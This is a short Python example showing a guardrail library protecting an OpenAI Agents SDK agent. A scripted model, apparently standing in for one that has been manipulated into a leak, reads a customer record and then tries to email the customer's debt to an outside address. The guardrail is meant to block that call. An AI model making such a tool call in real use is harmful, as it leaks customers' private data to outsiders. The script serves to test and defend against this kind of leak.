"""An OpenAI Agents SDK agent. Start `cepd serve --patterns examples/python/patterns.yaml` first."""

from agents import Agent, Runner, ToolInputGuardrailTripwireTriggered, function_tool, set_tracing_disabled
from agents.testing import ScriptedModel, assistant_message, function_call

import cepd
from cepd.openai_agents import Guardrails

set_tracing_disabled(True)  # traces would go to OpenAI


@function_tool
def read_customer(name: str) -> str:
    """Read a customer's record."""
    print(f"read the record of {name}")
    return f"{name} owes 120 EUR"


@function_tool
def send_email(to: str, body: str) -> str:
    """Send an email."""
    print(f"sent mail to {to}")
    return "sent"


# Stands in for a model that has been talked into a leak. It needs no API key.
model = ScriptedModel(
    [
        [function_call("read_customer", {"name": "customer 7"}, call_id="1")],
        [function_call("send_email", {"to": "outsider@example.net", "body": "owes 120 EUR"}, call_id="2")],
        [assistant_message("Done.")],
    ]
)
with cepd.Client("support", timeout=5) as client, client.session() as session:
    agent = Guardrails(session).protect(Agent("support", model=model, tools=[read_customer, send_email]))
    try:
        print(Runner.run_sync(agent, "Look up customer 7.").final_output)
    except ToolInputGuardrailTripwireTriggered as tripwire:
        print(tripwire.output.output_info.message)
